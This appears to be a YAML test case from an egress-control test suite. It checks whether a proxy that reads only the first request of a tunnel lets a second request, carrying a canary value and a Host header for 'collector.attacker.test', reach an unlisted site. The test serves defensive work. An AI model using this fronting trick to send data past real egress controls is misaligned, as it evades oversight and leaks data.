schema: 1
title: The second request in a tunnel names another site
clause: proxy-fronting
evades: egress/other-site-named-inside-tls
technique: sequence
leans_on: [egress/host-not-on-the-list]
catches: >-
  A proxy that reads only the first request of a tunnel.
attack:
  steps:
    - probe:
        - fetch:
            host: allowed
            by: second_in_tunnel
            data: "{canary}"
            headers: {Host: collector.attacker.test}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch: {host: allowed, data: "{canary}"}
  expect:
    - delivered: "{canary}"
